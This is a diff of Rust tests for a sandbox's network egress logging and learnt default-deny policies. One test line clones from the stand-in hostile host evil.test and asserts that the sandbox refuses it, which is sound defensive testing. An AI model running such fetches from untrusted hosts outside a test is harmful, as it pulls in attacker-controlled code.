@@ -108,7 +108,7 @@ fn under_default_deny_only_an_allowed_name_is_a_way_out() {
 }
 
 #[test]
-fn a_change_reaches_the_running_sandbox_and_closes_what_it_refuses() {
+fn a_changed_policy_holds_in_the_running_sandbox() {
     let (world, _server) = with_web();
     world.guest("touch /tmp/same-boot").ok();
     let talk = |name: &str| {
@@ -165,68 +165,72 @@ fn a_change_reaches_the_running_sandbox_and_closes_what_it_refuses() {
     world.guest("curl -sS a.good.test").fails(7, "open: deny 192.0.2.9/24");
 }
 
-#[test]
-fn real_tools_work_under_a_policy_that_was_learnt() {
-    let (world, _server) = with_web();
-    world.shell(r#"
+mod outside {
+    use super::*;
+
+    #[test]
+    fn real_tools_work_under_a_policy_that_was_learnt() {
+        let (world, _server) = with_web();
+        world.shell(r#"
         git init -q made; git -C made -c user.name=n -c user.email=e commit -q --allow-empty -m made
         git clone -q --bare made www/repo.git; git -C www/repo.git update-server-info
         mkdir package tiny-1.dist-info; echo '{"name": "tiny", "version": "1.0.0"}' > package/package.json; tar -czf www/tiny.tgz package
         printf 'Metadata-Version: 2.1\nName: tiny\nVersion: 1\n' > tiny-1.dist-info/METADATA; echo 'Wheel-Version: 1.0' > tiny-1.dist-info/WHEEL
         touch tiny-1.dist-info/RECORD; python3 -m zipfile -c www/tiny-1-py3-none-any.whl tiny-1.dist-info"#).ok();
-    world.brig("run host demo -d").ok();
-    let mut following = world.start("brig network log host --follow --json");
-    // Both names have one address, and are told apart by what the connections carry.
-    world.guest("getent hosts a.good.test b.good.test; curl -sS --resolve a.good.test:443:192.0.2.2 https://a.good.test/page http://b.good.test/page").ok();
-    assert!(
-        following
-            .first_line()
-            .starts_with(r#"{"apiVersion":"brig.sh/v1alpha1","kind":"NetworkLog""#)
-    );
-    world.guest("curl -sS b.good.test/page; ! curl -s near.good.test").ok();
-    world.brig("stop host").ok();
+        world.brig("run host demo -d").ok();
+        let mut following = world.start("brig network log host --follow --json");
+        // Both names have one address, and are told apart by what the connections carry.
+        world.guest("getent hosts a.good.test b.good.test; curl -sS --resolve a.good.test:443:192.0.2.2 https://a.good.test/page http://b.good.test/page").ok();
+        assert!(
+            following
+                .first_line()
+                .starts_with(r#"{"apiVersion":"brig.sh/v1alpha1","kind":"NetworkLog""#)
+        );
+        world.guest("curl -sS b.good.test/page; ! curl -s near.good.test").ok();
+        world.brig("stop host").ok();
 
-    let log = world.brig("network log host --json").json();
-    let rows = log["data"]["destinations"].as_array().unwrap();
-    let summary: Vec<_> = rows
-        .iter()
-        .map(|row| json!([row["host"], row["port"], row["verdict"], row["count"]]))
-        .collect();
-    assert_eq!(
-        json!(summary),
-        json!([
-            ["a.good.test", 443, "allowed", 1],
-            ["b.good.test", 80, "allowed", 2],
-            ["near.good.test", 80, "refused", 1]
-        ])
-    );
-    assert!(
-        rows[0]["bytesSent"].as_u64() > Some(500)
-            && rows[0]["bytesReceived"].as_u64() > Some(500)
-            && rows[0]["rule"] == "no policy"
-    );
-    assert!(
-        world
-            .brig("network log host")
-            .ok()
-            .starts_with("DESTINATION        PROTO  VERDICT  COUNT  SENT ")
-    );
-    world.brig("policy create learnt --from host").ok();
-    let egress =
-        json!({"default": "deny", "allow": [{"host": "a.good.test"}, {"host": "b.good.test"}]});
-    assert_eq!(world.brig("policy show learnt --json").json()["egress"], egress);
+        let log = world.brig("network log host --json").json();
+        let rows = log["data"]["destinations"].as_array().unwrap();
+        let summary: Vec<_> = rows
+            .iter()
+            .map(|row| json!([row["host"], row["port"], row["verdict"], row["count"]]))
+            .collect();
+        assert_eq!(
+            json!(summary),
+            json!([
+                ["a.good.test", 443, "allowed", 1],
+                ["b.good.test", 80, "allowed", 2],
+                ["near.good.test", 80, "refused", 1]
+            ])
+        );
+        assert!(
+            rows[0]["bytesSent"].as_u64() > Some(500)
+                && rows[0]["bytesReceived"].as_u64() > Some(500)
+                && rows[0]["rule"] == "no policy"
+        );
+        assert!(
+            world
+                .brig("network log host")
+                .ok()
+                .starts_with("DESTINATION        PROTO  VERDICT  COUNT  SENT ")
+        );
+        world.brig("policy create learnt --from host").ok();
+        let egress =
+            json!({"default": "deny", "allow": [{"host": "a.good.test"}, {"host": "b.good.test"}]});
+        assert_eq!(world.brig("policy show learnt --json").json()["egress"], egress);
 
-    world.brig("policy attach learnt host").ok();
-    let tools = "git clone -q https://a.good.test/repo.git
+        world.brig("policy attach learnt host").ok();
+        let tools = "git clone -q https://a.good.test/repo.git
         /usr/bin/python3 -m pip -q --disable-pip-version-check download --no-index https://b.good.test/tiny-1-py3-none-any.whl
         npm --offline=false --no-update-notifier --silent pack https://a.good.test/tiny.tgz
         curl -sS --http2 -w '%{http_version}\\n' https://a.good.test/page
         for scheme in http https; do curl -sN -m 60 $scheme://a.good.test/events > $scheme & until [ -s $scheme ]; do sleep 0.2; done; kill $!; done
         exec 3<>/dev/tcp/a.good.test/80; printf 'GET / HTTP/1.1\\r\\nHost: a.good.test\\r\\nConnection: upgrade\\r\\nUpgrade: websocket\\r\\n\\r\\n' >&3
         read <&3; read <&3; printf '\\201\\005frame' >&3; head -c7 <&3 | tail -c5";
-    assert_eq!(world.guest(tools).ok(), "tiny-1.0.0.tgz\npage\n2\nframe");
-    world.shell("cd demo; ls repo/.git tiny-1-py3-none-any.whl").ok();
-    world
-        .guest("git clone -q https://evil.test/repo.git other")
-        .fails(128, "evil.test (learnt: default deny)");
+        assert_eq!(world.guest(tools).ok(), "tiny-1.0.0.tgz\npage\n2\nframe");
+        world.shell("cd demo; ls repo/.git tiny-1-py3-none-any.whl").ok();
+        world
+            .guest("git clone -q https://evil.test/repo.git other")
+            .fails(128, "evil.test (learnt: default deny)");
+    }
 }
